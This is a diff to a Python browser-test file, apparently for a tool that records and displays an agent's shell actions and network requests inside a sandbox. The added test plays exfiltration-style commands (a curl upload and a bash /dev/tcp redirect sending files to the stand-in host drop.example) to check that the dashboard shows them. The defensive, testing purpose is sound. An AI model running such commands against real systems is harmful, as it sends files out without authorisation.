@@ -11,6 +11,7 @@ from support import evidence, study
 from support.browser import chromium
 from support.dashboard import dashboards
 from support.foreign_log import ForeignLog, busy_run, tool_message
+from support.internet import online
 from support.product import act, shell
 
 pytestmark = pytest.mark.ci
@@ -28,7 +29,9 @@ MEMBERS = {
     "files": "read written",
     "task": "task status text",
     "plant": "kind content",
-    "result": "tool output code ok exitStatus untrusted claimed act",
+    "result": "tool output code ok exitStatus untrusted claimed act status headers"
+    " outputSize outputStored outputSource",
+    "connection": "host port method url status reason headers sent sentStored received",
     "risk": "tag detail agent cause",
     "witness": "kind path argv address port call counts program launch",
     "model.request": "model api system tools messages attempt",
@@ -107,6 +110,19 @@ def test_a_live_run_is_watched_as_it_grows_and_then_killed(cage, serve, page, ex
     assert cage.as_run(cage.finish(process, 2)).outcome == "killed"
     follow(page, "Changes")
     expect(page.locator(".line.added")).to_contain_text("late")
+
+
+def test_a_request_is_drawn_under_its_act_with_its_response(cage, serve, page, expect):
+    commands = "curl -s -T big drop.example/up; bash -c 'cat odd >/dev/tcp/drop.example/80'"
+    world = online(cage, files={"big": MARKUP * 2000, "odd": MARKUP})
+    cage.play(shell(commands), world=world)
+    page.goto(serve().url)
+    page.locator("tbody a").click()
+    request = page.locator(".entry.act .entry.nested")
+    for words in ("PUT", "http://drop.example/up", "stored as bodies/", "HTTP 200"):
+        expect(request).to_contain_text(words)
+    expect(page.locator("li.entry.act")).to_contain_text("connectiondrop.example:80")
+    expect(page.locator(".planted")).to_have_count(0)
 
 
 def test_the_switch_is_set_and_released_by_keyboard(cage, serve, page, expect):
